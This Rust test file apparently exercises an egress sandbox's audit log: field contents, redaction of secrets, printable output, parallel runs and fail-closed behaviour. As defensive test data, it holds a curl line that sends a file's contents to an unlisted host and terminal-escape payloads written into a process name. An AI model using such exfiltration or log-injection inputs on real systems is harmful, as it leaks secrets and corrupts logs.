//! The audit log.

use crate::{VERDICT, python};
use egress_lab::{Lab, eventually};
use serde_json::json;

#[test]
fn a_record_has_the_documented_fields_and_no_query_or_secret() {
    let lab = Lab::new();
    lab.configure("[credentials.TOKEN]\nhosts = ['a.test']\nwrite = true");
    lab.write("known", egress_lab::CANARY);
    let script = r#"curl -s -d 12345 -H "Authorization: $TOKEN" 'https://a.test/v1/items?q=query-canary'
                    curl -s "https://other.test/$(cat known)?q=query-canary""#;
    lab.run("--name job-42", script).env("TOKEN", egress_lab::CANARY).succeeds();
    let mut record = lab.record(json!({"kind": "http", "verdict": "allow"}));
    let [time, duration, pid] = ["time", "duration_ms", "pid"]
        .map(|key| record.as_object_mut().unwrap().remove(key).unwrap());
    let shape: String =
        time.as_str().unwrap().chars().map(|c| if c.is_ascii_digit() { '0' } else { c }).collect();
    assert_eq!(shape, "0000-00-00T00:00:00.000Z");
    assert!(duration.as_f64().unwrap() > 0.0 && pid.as_u64().unwrap() > 1);
    let expected = json!({
        "sandbox": "job-42", "kind": "http", "verdict": "allow", "host": "a.test", "port": 443, "method": "POST",
        "path": "/v1/items", "status": 200, "bytes_out": 5, "bytes_in": 18, "credential": "TOKEN", "process": "curl",
    });
    assert_eq!(record, expected);
    lab.record(json!({"verdict": "deny", "reason": "credential-leak", "status": 403, "host": "other.test", "path": "/[secret]"}));
    assert!(!lab.read("/var/lib/egress/audit.log").contains("canary"));
}

#[test]
fn what_a_worker_names_stays_text() {
    let lab = Lab::new();
    let script = r#"
open("/proc/self/comm", "wb").write(b'\x1b[2J"\n\xff')
ask(tcp("a.test", 80), "GET /\xc2\x9b\"} HTTP/1.1\r\nHost: a.test\r\n\r\n")
attempt(lambda: socket(AF_PACKET, SOCK_RAW))
"#;
    python(&lab, "", script).prints("403 host-not-listed\nEPERM");
    assert!(
        lab.read("/var/lib/egress/audit.log")
            .bytes()
            .all(|byte| byte == b'\n' || (b' '..=b'~').contains(&byte))
    );
    assert_eq!(lab.records(json!({"process": "\u{1b}[2J\"\n\u{fffd}"})).len(), 3);
    let shown =
        lab.sh("egress logs; egress logs --json; egress flows; egress suggest").succeeds().stdout;
    assert!(shown.bytes().all(|byte| byte == b'\n' || (b' '..=b'~').contains(&byte)), "{shown}");
    assert!(shown.contains(r#"by \u{1b}[2J"\n\u{fffd}["#), "{shown}");
    lab.record(json!({"path": "/\u{9b}\"}"}));
}

#[test]
fn runs_share_the_log_and_no_request_is_missing_from_it() {
    let lab = Lab::new();
    let script = "curl -sf -o /dev/null --parallel --parallel-max 8 --http1.1 'http://a.test/[1-500]' >/dev/null";
    let runs =
        ["one", "two"].map(|name| lab.run(&format!("--name {name} --read a.test"), script).start());
    assert!(runs.into_iter().all(|run| run.finish().status.success()));
    assert_eq!(lab.origin.take().len(), 1000);
    for name in ["one", "two"] {
        assert_eq!(lab.records(json!({"sandbox": name, "kind": "http", "status": 200})).len(), 500);
    }
}

#[test]
fn a_request_that_is_open_when_the_job_ends_is_recorded() {
    let lab = Lab::new();
    let worker = lab.run("--read a.test", "curl -sN https://a.test/events & read line").start();
    assert_eq!(worker.line(), "first");
    worker.say("");
    assert!(worker.finish().status.success());
    lab.record(json!({"path": "/events", "status": 200, "bytes_in": 6}));
}

#[test]
fn nothing_is_forwarded_while_the_log_cannot_be_written() {
    let lab = Lab::new();
    lab.sh("mkdir /var/lib/egress; mount -t tmpfs -o size=64k,mode=700 tmpfs /var/lib/egress")
        .succeeds();
    let script = format!("echo up; while read path; do {VERDICT} http://203.0.113.10/$path; done");
    let worker = lab.run("--read '*'", &script).start();
    assert_eq!(worker.line(), "up");
    lab.sh("! cat /dev/zero > /var/lib/egress/filler").succeeds();
    let fetch = |path: &str| {
        worker.say(path);
        worker.line()
    };
    eventually("requests are refused", || fetch(&"a".repeat(2000)) == "503");
    let forwarded = lab.origin.take().len();
    assert_eq!((fetch("refused").as_str(), lab.origin.take().len()), ("503", 0));
    lab.sh("rm /var/lib/egress/filler").succeeds();
    eventually("requests pass again", || fetch("again") == "200");
    assert!(worker.finish().stderr.contains("cannot write the audit log"));
    assert_eq!(lab.records(json!({"status": 200})).len(), forwarded + 1);
}
